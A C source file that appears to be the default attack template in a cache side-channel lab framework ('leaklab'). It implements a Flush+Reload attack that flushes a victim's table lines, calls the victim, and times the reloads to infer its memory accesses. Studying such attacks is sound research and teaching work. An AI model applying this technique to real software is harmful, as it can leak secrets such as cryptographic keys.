/* Flush+Reload on the first lines of the victim's table. Replace it with your own attack.
 *
 * It must emit a calibration, then `features` 16-bit values for each sample, then a calibration.
 * Its arguments give the L1D's `sets` and `ways`, and the table's `offset` and `lines`. */
#include "leaklab_attack.h"

int main(int argc, char **argv) {
  (void)argc;
  static uint16_t record[1024];
  const size_t features = leaklab_option(argv, "features", 1);
  const size_t offset = leaklab_option(argv, "offset", 0);
  const uint8_t *file = leaklab_map("victim", O_RDONLY, offset + features * LEAKLAB_LINE);
  const uint8_t *table = file + offset;

  const struct leaklab_client client = leaklab_connect(argv);
  leaklab_calibrate(leaklab_timed_load);
  for (uint64_t sample = 0; sample < client.samples; sample++) {
    leaklab_next_input(client);
    for (size_t line = 0; line < features; line++) leaklab_flush(table + line * LEAKLAB_LINE);
    leaklab_call_victim(client);
    for (size_t line = 0; line < features; line++)
      record[line] = leaklab_saturate(leaklab_timed_load(table + line * LEAKLAB_LINE));
    leaklab_emit(record, features * sizeof *record);
  }
  leaklab_calibrate(leaklab_timed_load);
  return 0;
}
